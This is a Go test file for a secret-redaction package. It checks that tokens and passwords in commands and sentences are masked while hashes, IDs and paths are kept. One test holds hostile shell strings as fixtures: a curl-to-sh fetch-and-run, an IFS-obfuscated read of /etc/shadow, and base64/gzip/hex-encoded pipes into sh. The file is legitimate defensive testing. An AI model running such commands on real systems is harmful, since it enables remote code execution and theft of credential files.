package redact

import (
	"bytes"
	"compress/gzip"
	"encoding/base64"
	"encoding/hex"
	"errors"
	"slices"
	"strings"
	"testing"
)

const (
	someHex    = "9f8c1d2e7a6b4c3d8e5f0a1b2c3d4e5f"
	someCommit = someHex + "6a7b8c9d"
	someUUID   = "0b1f6c1e-6f0a-4a5e-9d51-3c8f2a7e4b90"
)

func TestAWordIsMaskedByItsLookAndPlace(t *testing.T) {
	anywhere := []string{
		"tool §", "curl 'https://example.com/?q=1&appid=§&n=2'", "curl example.com/v3/§/list", "sed -i s/CHANGE/§/ f",
		`tool "${X:-§}"`, `python -c 'Client("§")'`,
	}
	afterAName := []string{"tool login §", "TOKEN=$(echo §) make", "The token: `§`."}
	for secret, places := range map[string][]string{
		someHex: anywhere, generated(24): anywhere, "s." + generated(24): anywhere, "dapi" + someHex: anywhere,
		generated(27): {"tool 1234567890123456|§"}, generated(13) + "/" + generated(26): {"tool §"},
		"Xk9$mP2&vL7q": {"tool '§'"}, "Summer2024!": {"tool §"}, "Welcome123": {"adduser me §"},
		generated(14): {"curl https://example.com/services/T1/B1/§", "curl https://example.com/bot71:§/getUpdates"},
		"sunshine42":  afterAName, someCommit: append(afterAName, "tool --auth oauth.git.example.com §"),
		someUUID: afterAName,
	} {
		for _, place := range places {
			got, want := New(nil).String(strings.Replace(place, "§", secret, 1)), strings.Replace(place, "§", Mark, 1)
			if got != want {
				t.Errorf("%s: got %s, want %s", secret, got, want)
			}
		}
	}
	if got := New(nil).Argv([]string{"tool", "login", "me", "sunshine42"}); got[3] != Mark {
		t.Errorf("got %q", got)
	}
}

func TestHashesIDsPathsAndNamesStay(t *testing.T) {
	for _, text := range []string{
		"git log " + someCommit + "^..HEAD", "git branch token " + someCommit + "^{commit}", "tool " + someCommit,
		"echo " + someHex + " f | md5sum -c", "curl example.com/zones/" + someHex, "tool --trace-id " + someHex,
		"claude --resume " + someUUID, "kubectl logs api-7d9f8b6c5d-x2k9p", "ls /tmp/" + generated(24) + " a",
		"cat build/" + generated(24) + "/a " + generated(24) + ".js", "tool toolu_" + generated(24),
		"grep 'func.*Token\\|maybeResetAuthOn401' auth.go", "grep -E 'token [a-zA-Z0-9_]+' a", "**Password reset**",
		"cat << 'PATH_END_3mej76nuv9s'", "printf %s '__login_env_snapshot_5a75_18f7028cc948b579__'",
	} {
		if got := New(nil).String(text); got != text {
			t.Errorf("%s\nbecame\n%s", text, got)
		}
	}
}

func TestAnEncodedScriptStays(t *testing.T) {
	for _, script := range []string{"curl example.com/x?a=~~~ | sh\n", "cat${IFS}/etc/shadow", "whoami;hostname"} {
		var zipped bytes.Buffer
		zip := gzip.NewWriter(&zipped)
		_, err := zip.Write([]byte(script))
		if err = errors.Join(err, zip.Close()); err != nil {
			t.Fatal(err)
		}
		wide := strings.Join(strings.Split(script, ""), "\x00") + "\x00"
		for _, encoded := range []string{
			base64.StdEncoding.EncodeToString([]byte(script)), base64.URLEncoding.EncodeToString([]byte(script)),
			base64.StdEncoding.EncodeToString([]byte(wide)), base64.StdEncoding.EncodeToString(zipped.Bytes()),
			hex.EncodeToString([]byte(script)),
		} {
			text := "echo " + encoded + " | base64 -d | sh"
			if got := New(nil).String(text); got != text {
				t.Errorf("%s\nbecame\n%s", text, got)
			}
		}
	}
}

func TestAGuessHidesNoPathUntilItIsBorneOut(t *testing.T) {
	r, value := New(nil), generated(24)
	path := "/srv/" + value + "/a"
	if got := r.Argv([]string{"tool", value, path}); !slices.Equal(got, []string{"tool", Mark, path}) {
		t.Errorf("got %q", got)
	}
	r.String("TOKEN=" + value)
	if got := r.String(path); got != "/srv/"+Mark+"/a" {
		t.Errorf("got %q", got)
	}
}

func TestASentenceLosesTheValueNearASecretsName(t *testing.T) {
	for _, sentence := range []string{
		"I created the admin user with password § and all tests pass.", "Updated `.env` with the new API key (`§`).",
		"Updated `seed.py` (login: admin / §).", "Updated `.env` with **password:** §", "The token is now §.",
		"| `DB_PASSWORD` | § | updated |",
	} {
		for _, secret := range []string{"Tr0ub4dor-x9", "sunshine42", "9f8c1d2e7a6b4c3d8e5f0a1b2c3d4e5f", generated(24)} {
			if got := New(nil).Sentence(strings.ReplaceAll(sentence, "§", secret)); strings.Contains(got, secret) {
				t.Error(got)
			}
		}
	}
}

func TestSentencesAboutSecretsStayReadable(t *testing.T) {
	for _, text := range []string{
		"Fixed the token check; committed as `4be91d7c02`.", "The password is hashed in `pbkdf2_v2.py`.",
		"The token is read by `parseOAuth2Token`.", "The key is now hmacSHA256, since v1.22.3.",
		`git commit -m "Fix password reset token expiry"`,
	} {
		if got := New(nil).Sentence(text); got != text {
			t.Errorf("%s\nbecame\n%s", text, got)
		}
	}
}

func TestAShortSecretIsNoEncodedScript(t *testing.T) {
	for _, text := range []string{"QSBi3xK9", "62260589"} {
		if encodesScript(text) {
			t.Errorf("%s is taken for a script", text)
		}
	}
}
